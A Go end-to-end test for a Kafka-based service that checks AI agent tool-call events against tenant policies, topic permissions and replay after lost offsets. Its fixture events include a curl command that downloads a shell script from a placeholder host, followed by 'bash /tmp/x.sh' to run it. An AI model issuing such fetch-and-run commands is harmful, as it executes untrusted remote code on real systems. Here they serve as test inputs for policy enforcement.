package e2e

import (
	"fmt"
	"os"
	"path/filepath"
	"strconv"
	"testing"
	"time"

	"github.com/hamba/avro/v2"
	"github.com/twmb/franz-go/pkg/kadm"
	"github.com/twmb/franz-go/pkg/kfake"
	"github.com/twmb/franz-go/pkg/kgo"
	"github.com/twmb/franz-go/pkg/sr"

	"example.com/sluice/events"
	"example.com/sluice/events/client"
	"example.com/sluice/internal/stream"
	"example.com/sluice/internal/testenv"
)

const toolCallSchema = `{"type": "record", "name": "ToolCall", "fields": [{"name": "id", "type": "string"}, {"name": "type", "type": "string"},
	{"name": "input", "type": {"type": "record", "name": "Input", "fields": [{"name": "argv", "type": {"type": "array", "items": "string"}}]}}]}`

func TestAnExistingTopicIsReadOnceAndLeftAsItIs(t *testing.T) {
	t.Parallel()
	const topic = "acme.events"
	broker, err := kfake.NewCluster(kfake.NumBrokers(1), kfake.SeedTopics(2, topic, "acme.later", "acme.busy"), kfake.GroupMinSessionTimeout(time.Second))
	testenv.Must(t, err)
	t.Cleanup(broker.Close)
	login, ctx := &client.Kafka{Brokers: broker.ListenAddrs()}, testenv.Context(t)
	producer := kafkaClient(t, login)
	longAgo, sent := time.Now().AddDate(-1, 0, 0), 0
	send := func(to string, values ...[]byte) {
		for _, value := range values { // by their own times, they are days apart
			sent++
			testenv.Must(t, producer.ProduceSync(ctx, &kgo.Record{Topic: to, Key: []byte("k"), Value: value, Timestamp: longAgo.AddDate(0, 0, sent)}).FirstErr())
		}
	}
	call := func(id string, argv ...string) []byte {
		return []byte(object("id", id, "type", "call", "input", map[string]any{"argv": argv}))
	}
	flags := []string{"--brokers", login.Brokers[0], "--partitions", "2", "--on-demand", "--embed-cpu", "0"}
	s := serve(t, t.TempDir(), flags...)
	acme := s.call("POST /v1/tenants", `{"id":"acme"}`).want(201).field("connection.apiKey")
	rival := s.call("POST /v1/tenants", `{"id":"rival","topics":["rival.*","s*"]}`).want(201).field("connection.apiKey")
	source := func(topic string) string { return object("topic", topic, "fields", map[string]string{"command": "c"}) }
	s.as(acme, "POST /v1/sources", source(topic)).want(403, "error~--topics")
	s.run("", "tenants", "update", "acme", "--topics", "acme.*").want(t, 0)
	for _, other := range []string{topic, events.Actions.VerdictTopic(), "staging." + events.OutTopic("acme")} {
		s.as(rival, "POST /v1/sources", source(other)).want(403)
	}
	s.call("POST /v1/sources", source("__consumer_offsets")).want(400)
	s.as(rival, "POST /v1/sources", source("rival.missing")).want(201, "warning~no topic")
	s.as(rival, "POST /v1/sync", "").want(200)

	send(topic, call("fetch", "curl", "-o", "/tmp/x.sh", "https://example.com/x.sh"), []byte(`{"type": "heartbeat"}`), nil, []byte("garbage"), call("empty"))
	policy := filepath.Join(t.TempDir(), "policy.yaml")
	testenv.Must(t, os.WriteFile(policy, []byte("sources:\n- {topic: acme.events, only: [type=call], agent: bot, fields: {command: input.argv, eventId: id}}\n"), 0o600))
	s.run("", "--tenant", "acme", "policy", "apply", "--yes", policy).want(t, 0)
	s.run("", "--tenant", "acme", "policy", "export").want(t, 0, "command: input.argv")
	s.call("POST /v1/sources", source(topic)).want(409)
	id, _ := strconv.Atoi(s.as(acme, "POST /registry/subjects/"+topic+"-value/versions", object("schema", toolCallSchema)).want(200).field("id"))
	body, err := avro.Marshal(avro.MustParse(toolCallSchema), map[string]any{"id": "run", "type": "call", "input": map[string]any{"argv": []string{"bash", "/tmp/x.sh"}}})
	testenv.Must(t, err)
	framed, _ := new(sr.ConfluentHeader).AppendEncode(nil, id, nil)
	send(topic, append(framed, body...))
	s.as(acme, "POST /v1/sync", "").want(200)

	// With its place lost, the next server reads the whole topic again.
	testenv.Must(t, s.Stop())
	admin := kadm.NewClient(producer)
	_, err = admin.DeleteGroup(ctx, stream.GroupPrefix+stream.SourceJob(topic))
	testenv.Must(t, err)
	s = serve(t, s.Data, flags...)
	send(topic, call("last", "ls"))
	send("acme.later", call("before", "ls"))
	s.run("", "--tenant", "acme", "sources", "create", "--topic", "acme.later", "--command", "input.argv", "--event-id", "id", "--since", "0s").want(t, 0)
	s.as(acme, "POST /v1/sync", "").want(200)
	send("acme.later", call("after", "ls"))
	s.run("", "--tenant", "acme", "replay", "verify").want(t, 0, "actions: 6 of 6")

	got := map[string]string{}
	consume(t, login, events.OutTopic("acme"), func(record *kgo.Record) bool {
		r, err := events.ResultCodec.Decode(record.Value)
		testenv.Must(t, err)
		got[r.EventID] = fmt.Sprint(r.Topic, "@", r.Offset, " ", r.Agent, r.Allowed, events.Value(r.Rejection).Code)
		return len(got) == 6
	})
	const want = "map[:acme.events@3 falsemalformed after:acme.later@1 anonymoustrue empty:acme.events@4 falseinvalid fetch:acme.events@0 bottrue last:acme.events@6 bottrue run:acme.events@5 botfalse]"
	if fmt.Sprint(got) != want {
		t.Errorf("got  %v\nwant %s", got, want)
	}
	consume(t, login, events.RejectedTopic, func(record *kgo.Record) bool {
		r, err := events.RejectedCodec.Decode(record.Value)
		return err == nil && r.Tenant == "acme" && r.Topic == topic && r.Offset == 3
	})

	// Another agent may have another partition, which would not know a record that was read again.
	changing := s.as(acme, "POST /v1/sources", object("topic", "acme.busy", "fields", map[string]string{"command": "c"})).want(201).field("id")
	for round := range 6 {
		var records []*kgo.Record
		for range 500 {
			records = append(records, &kgo.Record{Topic: "acme.busy", Value: []byte(`{"c": "ls"}`)})
		}
		testenv.Must(t, producer.ProduceSync(ctx, records...).FirstErr())
		s.as(acme, "PATCH /v1/sources/"+changing, object("agent", fmt.Sprint("agent-", round))).want(200)
		s.as(acme, "POST /v1/sync", "").want(200)
	}
	s.run("", "--tenant", "acme", "replay", "verify").want(t, 0, "actions: 3006 of 3006")

	s.call("PATCH /v1/tenants/acme", `{"topics":[]}`).want(200)
	testenv.Eventually(t, "the source to stop", func() bool {
		groups, err := admin.DescribeGroups(ctx, stream.GroupPrefix+stream.SourceJob(topic))
		return err == nil && len(groups.Sorted()[0].Members) == 0
	})
	left := 0
	consume(t, login, topic, func(*kgo.Record) bool { left++; return left == 7 })
}
